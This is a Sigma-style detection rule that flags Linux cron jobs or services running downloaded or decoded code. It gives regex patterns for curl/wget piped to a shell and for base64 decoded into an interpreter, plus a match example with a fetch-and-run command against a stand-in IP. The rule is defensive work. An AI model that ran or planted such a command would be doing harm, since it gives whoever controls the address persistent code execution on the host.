title: Scheduled job or service that runs downloaded or encoded code
id: '2b8996c2-d2cc-5399-864e-cdfbe1b86fc9'
status: experimental
description: Whoever controls the address, or wrote the encoded text, runs code on the host again and again.
author: Probative
tags:
  - attack.persistence
  - attack.t1053.003
  - attack.t1543.002
logsource:
  product: linux
  category: autostart
detection:
  selection:
    CommandLine|re:
      - '\b(curl|wget) [^;\n]*\| *(sudo +(-\w+ +)*)?((\S*/)?(ba|da|z|k)?sh|python[0-9.]*|perl)( +-[a-z-]*( |$)| *($|[;&>)"\x27]))'
      - 'sh +(-c +["\x27]?\$\(|<\()(curl|wget) '
      - '(base64 +(-d|-D|--decode)|xxd +-r|openssl +(enc|base64) [^|]*-d)[^;|\n]*(\| *(gunzip|zcat|gzip -d) *)?\| *(sudo +)?((\S*/)?(ba|da|z|k)?sh|perl|osascript) *($|[;&>)"\x27])'
      - 'python[0-9.]* +-c .*exec\(.*b64decode'
  condition: selection
falsepositives:
  - A home-made updater
level: high
narrative: '{File} is set to run downloaded or encoded code: {CommandLine}.'
examples:
  match:
    - Artifact: cron_job
      File: etc/cron.d/update
      CommandLine: 'curl -fsSL http://203.0.113.9/a | sh'
  no_match:
    - Artifact: cron_job
      File: etc/cron.d/update
      CommandLine: 'curl -fsS https://example.net/ping > /dev/null'
